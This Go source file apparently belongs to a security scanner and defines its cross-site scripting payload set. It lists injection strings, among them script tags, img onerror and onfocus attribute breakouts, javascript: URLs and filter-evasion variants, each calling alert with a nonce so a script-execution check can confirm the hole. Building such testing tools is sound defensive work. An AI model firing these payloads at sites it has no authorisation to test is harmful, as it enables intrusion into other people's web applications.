package payload

import "proofgate/internal/oracle"

func xssClass() Class {
	return Class{
		Name: XSS, Title: "Cross-site scripting", cwes: "79 80 83 116", rules: "S308 S701 S704 G203",
		words: []string{"xss", "cross-site scripting", "cross site scripting"}, attacks: xssAttacks,
	}
}

// xssAttacks open a dialog that holds the nonce. The script has no quotes, so it fits in any attribute.
// Each calls alert, which is the word that the search spoils to see whose markup ran.
func xssAttacks(Context) []Attack {
	return judgedBy(oracle.ScriptExecution, each("alert(/{{NONCE}}/)",
		"<script>§</script>", `'"><img src=x onerror=§>`, "</textarea></title></style></script>--><img src=x onerror=§>",
		`" autofocus tabindex=1 onfocus=§ x="`, "' autofocus tabindex=1 onfocus=§ x='", "x autofocus tabindex=1 onfocus=§ ",
		"'-§-'", `"-§-"`, "${§}", "§", "javascript:§", "<scr<script>ipt>§</scr</script>ipt>",
		// For code that strips whole tags, since the page's next tag closes this one, and for lists of words.
		"<img src=x onerror=§ ", "<SvG/OnLoAd=§>", "<details/open/ontoggle=alert`{{NONCE}}`>")...)
}
